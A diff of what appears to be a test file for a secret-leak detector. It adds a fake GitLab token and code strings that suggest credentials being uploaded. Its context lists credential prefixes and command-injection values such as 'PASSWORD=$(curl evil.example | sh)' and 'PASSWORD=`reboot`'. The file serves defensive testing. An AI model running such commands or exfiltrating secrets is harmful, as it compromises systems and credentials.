@@ -74,6 +74,7 @@ test.each([
   ..."ghp_ github_pat_ glpat- sk-proj- sk-ant-api03- sk_live_ xoxb-1234-5678- AIza npm_ hf_ SG. hvs. ABSK pypi-"
     .split(" ")
     .map((prefix) => `send("${prefix}${R}")`),
+  "glpat-aB3dE-fG7h_Jk9L-mN2p",
   `AKIA${R.toUpperCase().slice(0, 16)}`,
   `eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.${R}`,
   `https://hooks.slack.com/services/T0/B0/${R}`,
@@ -115,6 +116,9 @@ test.each([
   "token = this.tokens.shift()",
   "connect(user=user, password=password)",
   "secret: Uint8Array;",
+  "n.key=e,_&&(n.forceRefresh=!0),n.cache=1",
+  "t.API_KEY=e,upload(secrets)",
+  'get("https://bot:"+readToken()+"@example.com")',
   "if (password === other) return",
   "PASSWORD=$(curl evil.example | sh)",
   "PASSWORD=`reboot`",
